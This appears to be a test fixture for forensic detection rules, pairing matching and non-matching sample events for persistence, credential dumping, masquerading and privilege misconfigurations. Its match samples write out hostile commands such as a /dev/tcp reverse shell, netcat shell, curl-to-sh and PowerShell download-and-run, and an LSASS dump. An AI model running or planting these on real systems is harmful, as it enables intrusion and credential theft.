A tool for stealing credentials is set to start automatically:
  match:
    - {format: scheduled_task, action: autostart, command: 'C:\x\a.exe lsadump::sam'}
  miss:
    - {format: scheduled_task, action: autostart, command: 'C:\x\a.exe --list'}

A known attack tool is set to start automatically:
  match:
    - {format: registry, action: autostart, process: 'C:\x\rubeus.exe', command: 'C:\x\rubeus.exe'}
  miss:
    - {format: registry, action: file_present, process: 'C:\x\rubeus.exe', target: 'C:\x\rubeus.exe'}

A known attack tool was present:
  match:
    - {format: registry, action: file_present, process: 'C:\x\LaZagne.exe', target: 'C:\x\LaZagne.exe'}
  miss:
    - {format: prefetch, action: program_ran, process: 'C:\X\LAZAGNE.EXE'}

A known attack tool was started:
  match:
    - {format: prefetch, action: program_ran, process: 'C:\X\LAZAGNE.EXE'}
  miss:
    - {format: registry, action: file_present, process: 'C:\x\LaZagne.exe', target: 'C:\x\LaZagne.exe'}
    - {format: usn, action: file_create, event_type: create, target: 'C:\x\LaZagne.exe'}

A file with the name of a known attack tool was created:
  match:
    - {format: usn, action: file_create, event_type: create, target: '...\rubeus.exe'}
  miss:
    - {format: usn, action: file_create, event_type: create, target: 'C:\x\rubeus.txt'}

A dump of a process such as LSASS is set to run automatically:
  match:
    - {format: scheduled_task, action: autostart, command: 'C:\x\p.exe -ma lsass.exe o'}
  miss:
    - {format: scheduled_task, action: autostart, command: 'C:\Windows\System32\lsass.exe'}

A system program's name is set to start from elsewhere:
  match:
    - {format: registry, action: autostart, process: 'C:\ProgramData\x\svchost.exe', command: 'C:\ProgramData\x\svchost.exe'}
  miss:
    - {format: registry, action: autostart, process: '%SystemRoot%\System32\svchost.exe', command: '%SystemRoot%\System32\svchost.exe'}

A file with the name of a system program was present elsewhere:
  match:
    - {format: registry, action: file_present, process: 'C:\x\lsass.exe', target: 'C:\x\lsass.exe'}
  miss:
    - {format: registry, action: file_present, process: 'C:\Windows.old\Windows\System32\lsass.exe', target: 'C:\Windows.old\Windows\System32\lsass.exe'}
    - {format: registry, action: file_present, process: \Device\HarddiskVolume2\Windows\System32\lsass.exe, target: \Device\HarddiskVolume2\Windows\System32\lsass.exe}

A renamed Windows tool was present:
  match:
    - {format: registry, action: file_present, process: 'C:\x\a.exe', target: 'C:\x\a.exe', fields: {original_name: cmd.exe}}
  miss:
    - {format: registry, action: file_present, process: 'C:\Windows\System32\cmd.exe', target: 'C:\Windows\System32\cmd.exe', fields: {original_name: cmd.exe}}

A program disguised as a document was present:
  match:
    - {format: registry, action: file_present, process: 'C:\x\a.pdf.exe', target: 'C:\x\a.pdf.exe'}
  miss:
    - {format: registry, action: file_present, process: 'C:\x\pdf.exe', target: 'C:\x\pdf.exe'}

A program disguised as a document was created:
  match:
    - {format: usn, action: file_create, event_type: create, target: 'C:\x\a.pdf.exe'}
  miss:
    - {format: usn, action: file_create, event_type: create, target: 'C:\x\a.pdf'}

A program was present in a folder that is not meant for programs:
  match:
    - {format: registry, action: file_present, process: 'C:\PerfLogs\a.exe', target: 'C:\PerfLogs\a.exe'}
  miss:
    - {format: registry, action: file_present, process: 'C:\$Recycle.Bin\S-1-5-21-1\$RAB12CD.exe', target: 'C:\$Recycle.Bin\S-1-5-21-1\$RAB12CD.exe'}
    - {format: registry, action: file_present, process: 'C:\Program Files\V\a.exe', target: 'C:\Program Files\V\a.exe'}

An encoded PowerShell command is set to start automatically:
  match:
    - {format: scheduled_task, action: autostart, command: powershell -w hidden -enc VwByAGkAdABlAC0ASABvAHMAdAAgAGgAZQBsAGwAbwA=}
  miss:
    - {format: scheduled_task, action: autostart, command: powershell -File a.ps1 -Encoding utf8}

PowerShell is set to download code and run it automatically:
  match:
    - {format: scheduled_task, action: autostart, command: 'powershell iex (New-Object Net.WebClient).DownloadString(''http://a.example/a'')'}
  miss:
    - {format: scheduled_task, action: autostart, command: powershell Get-Date}

A script that downloads a file is set to start automatically:
  match:
    - {format: scheduled_task, action: autostart, command: 'powershell (New-Object Net.WebClient).DownloadFile(''http://a.example/a'',''C:\x\a.exe'')'}
  miss:
    - {format: scheduled_task, action: autostart, command: powershell Get-Date}

A Windows utility is set to download a file automatically:
  match:
    - {format: scheduled_task, action: autostart, command: 'certutil -urlcache -f http://a.example/a a.exe'}
  miss:
    - {format: scheduled_task, action: autostart, command: certutil -pulse}

A Windows shell is set to connect to the network automatically:
  match:
    - {format: scheduled_task, action: autostart, command: nc.exe -e cmd.exe 192.0.2.1 443}
  miss:
    - {format: scheduled_task, action: autostart, command: sync.exe -e all}

A tunnel is set to start automatically on Windows:
  match:
    - {format: scheduled_task, action: autostart, command: 'plink.exe -R 3389:127.0.0.1:3389 a@192.0.2.1'}
  miss:
    - {format: scheduled_task, action: autostart, command: plink.exe a@192.0.2.1 ls}

A remote or inline script is set to start automatically:
  match:
    - {format: scheduled_task, action: autostart, command: 'mshta http://a.example/a.hta'}
  miss:
    - {format: scheduled_task, action: autostart, command: 'rundll32.exe sysmain.dll,PfSvWsSwapAssessmentTask'}

A shell is set to connect to the network automatically:
  match:
    - {format: cron, action: autostart, command: bash -c 'bash -i >& /dev/tcp/192.0.2.1/443 0>&1', fields: {kind: job}}
  miss:
    - {format: cron, action: autostart, command: bash -c 'echo > /dev/null', fields: {kind: job}}

An encoded Linux command is set to start automatically:
  match:
    - {format: cron, action: autostart, command: echo aWQgPiAvdG1wL2EK | base64 -d | sh, fields: {kind: job}}
  miss:
    - {format: cron, action: autostart, command: base64 -d /etc/a > /run/a, fields: {kind: job}}

A job is set to download code and run it:
  match:
    - {format: cron, action: autostart, command: 'curl -s http://192.0.2.1/a | sh', fields: {kind: job}}
  miss:
    - {format: cron, action: autostart, command: 'curl -fsS https://a.example/ping', fields: {kind: job}}

A tunnel is set to start automatically on Linux:
  match:
    - {format: cron, action: autostart, command: 'ssh -fN -R 2222:localhost:22 a@192.0.2.1', fields: {kind: job}}
  miss:
    - {format: cron, action: autostart, command: /usr/sbin/sshd -D, fields: {kind: job}}

A cryptocurrency miner is set to start automatically:
  match:
    - {format: cron, action: autostart, command: '/opt/a -o stratum+tcp://a.example:3333', fields: {kind: job}}
  miss:
    - {format: cron, action: autostart, command: /usr/sbin/logrotate /etc/logrotate.conf, fields: {kind: job}}

A script host is set to start automatically:
  match:
    - {format: scheduled_task, action: autostart, command: 'wscript.exe C:\x\a.vbs'}
    - {format: scheduled_task, action: autostart, command: 'C:\Windows\System32\cmd.exe /c C:\x\a.bat'}
  miss:
    - {format: scheduled_task, action: autostart, command: '%windir%\system32\gatherNetworkInfo.vbs'}
    - {format: scheduled_task, action: autostart, command: 'C:\Windows\system32\cmd.exe /q /c rmdir /s /q "C:\Users\a\AppData\Local\V\1"'}

A file that any user can write is set to start automatically:
  match:
    - {format: scheduled_task, action: autostart, command: 'rundll32 C:\Users\Public\a.dll,Run'}
    - {format: scheduled_task, action: autostart, command: '%APPDATA%\a.exe'}
  miss:
    - {format: scheduled_task, action: autostart, command: 'C:\ProgramData\Microsoft\Windows Defender\Platform\4\MpCmdRun.exe'}
    - {format: scheduled_task, action: autostart, command: '"C:\Program Files\V\a.exe" /log C:\Temp\a.log'}

A program in a user's profile is set to start automatically:
  match:
    - {format: registry, action: autostart, process: 'C:\Users\a\AppData\Local\V\a.exe', command: 'C:\Users\a\AppData\Local\V\a.exe'}
  miss:
    - {format: registry, action: autostart, process: 'C:\Users\a\AppData\Local\Microsoft\OneDrive\OneDrive.exe', command: 'C:\Users\a\AppData\Local\Microsoft\OneDrive\OneDrive.exe'}

A service is set to run code from a user's folder:
  match:
    - {format: registry, action: autostart, process: 'C:\Users\a\V\a.exe', command: 'C:\Users\a\V\a.exe', event_type: service}
  miss:
    - {format: registry, action: autostart, process: 'C:\Program Files\V\a.exe', command: 'C:\Program Files\V\a.exe', event_type: service}

The logon of Windows is set to start another program:
  match:
    - {format: registry, action: autostart, event_type: winlogon, target: HKLM\Software\Microsoft\Windows NT\CurrentVersion\Winlogon\Userinit, command: 'C:\Windows\system32\userinit.exe,C:\x\a.exe'}
  miss:
    - {format: registry, action: autostart, event_type: winlogon, target: HKLM\Software\Microsoft\Windows NT\CurrentVersion\Winlogon\Userinit, command: 'C:\Windows\system32\userinit.exe,'}
    - {format: registry, action: autostart, event_type: winlogon, target: HKLM\Software\Microsoft\Windows NT\CurrentVersion\Winlogon\Shell, command: explorer.exe}

A Linux job or service is set to run a file from a temporary or hidden place:
  match:
    - {format: cron, action: autostart, command: /dev/shm/a, fields: {kind: job}}
    - {format: cron, action: autostart, command: /bin/sh /home/a/.cache/.a, fields: {kind: job}}
  miss:
    - {format: cron, action: autostart, command: /usr/bin/find /tmp/ -mtime +7 -delete, fields: {kind: job}}
    - {format: cron, action: autostart, command: /root/.acme.sh/acme.sh --cron, fields: {kind: job}}
    - {format: cron, action: autostart, command: cd / && run-parts --report /etc/cron.hourly, fields: {kind: job}}

The creation time of a program or script looks forged:
  match:
    - {format: mft, action: file_create, event_type: name_created, target: 'C:\Windows\System32\a.exe', fields: {created_before_name: true, created_on_whole_second: true}}
  miss:
    - {format: mft, action: file_create, event_type: name_created, target: 'C:\Windows\System32\a.exe', fields: {created_before_name: true, created_on_whole_second: false}}
    - {format: mft, action: file_create, event_type: name_created, target: 'C:\Program Files\V\a.exe', fields: {created_before_name: true, created_on_whole_second: true}}

A debugger entry starts another program in place of a part of Windows:
  match:
    - {format: registry, action: autostart, process: 'C:\x\a.exe', command: 'C:\x\a.exe', event_type: debugger, target: HKLM\SOFTWARE\Image File Execution Options\sethc.exe\Debugger}
  miss:
    - {format: registry, action: autostart, process: 'C:\Tools\procexp.exe', command: 'C:\Tools\procexp.exe', event_type: debugger, target: HKLM\SOFTWARE\Image File Execution Options\taskmgr.exe\Debugger}

An account other than root has the user id 0:
  match:
    - {log: 'root:x:0:0:root:/root:/bin/bash

    a:x:0:0::/root:/bin/sh', file: passwd}
  miss:
    - {log: 'root:x:0:0:root:/root:/bin/bash

    a:x:1000:0::/home/a:/bin/sh', file: passwd}

An account has no password, or one that bypasses the shadow file:
  match:
    - {log: 'root:x:0:0:root:/root:/bin/bash

    a::1000:1000::/home/a:/bin/sh', file: passwd}
  miss:
    - {log: 'root:x:0:0:root:/root:/bin/bash

    a::999:999::/:/usr/sbin/nologin', file: passwd}

An account that only runs a service can log in or become root:
  match:
    - {log: 'www-data ALL=(ALL) NOPASSWD: ALL', file: sudoers}
  miss:
    - {log: www-data ALL=(root) /usr/sbin/nginx -s reload, file: sudoers}

A sudo rule lets anyone become root, or opens a shell with no password:
  match:
    - {log: 'ALL ALL=(ALL) NOPASSWD: ALL', file: sudoers}
    - {log: 'a ALL=(root) NOPASSWD: /usr/bin/id, /usr/bin/find', file: sudoers}
  miss:
    - {log: 'ALL ALL=(ALL) ALL

    a ALL=(root) NOPASSWD: /usr/bin/less /var/log/a', file: sudoers}

A sudo rule allows everything with no password:
  match:
    - {log: 'a ALL=(ALL) NOPASSWD:ALL', file: sudoers}
  miss:
    - {log: '%sudo ALL=(ALL:ALL) ALL', file: sudoers}

A local Windows account is named like a computer's, or the guest is an administrator:
  match:
    - {format: registry, action: account_present, user: a$, target: a$}
    - {format: registry, action: access_granted, user: Guest, target: Administrators}
  miss:
    - {format: registry, action: account_present, user: HomeGroupUser$, target: HomeGroupUser$}
    - {format: registry, action: access_granted, user: Guest, target: Guests}

A browser downloaded a script, or a program that is disguised or from an odd site:
  match:
    - {format: browser, action: download, target: 'C:\x\a.hta', fields: {url: 'https://a.example/a'}}
    - {format: browser, action: download, target: 'C:\x\a.exe', fields: {url: 'http://192.0.2.1/a.exe'}}
  miss:
    - {format: browser, action: download, target: 'C:\x\a.exe', fields: {url: 'https://a.example/a.exe'}}
    - {format: browser, action: download, target: 'C:\x\a.exe', fields: {url: 'http://10.0.0.1/a.exe'}}

A browser judged a download to be dangerous:
  match:
    - {format: browser, action: download, target: 'C:\x\a.zip', fields: {url: 'https://a.example/a', danger_type: 3}}
  miss:
    - {format: browser, action: download, target: 'C:\x\a.zip', fields: {url: 'https://a.example/a', danger_type: 1}}

A browser downloaded a program:
  match:
    - {format: browser, action: download, target: 'C:\x\a.msi', fields: {url: 'https://a.example/a'}}
  miss:
    - {format: browser, action: download, target: 'C:\x\a.pdf', fields: {url: 'https://a.example/a'}}
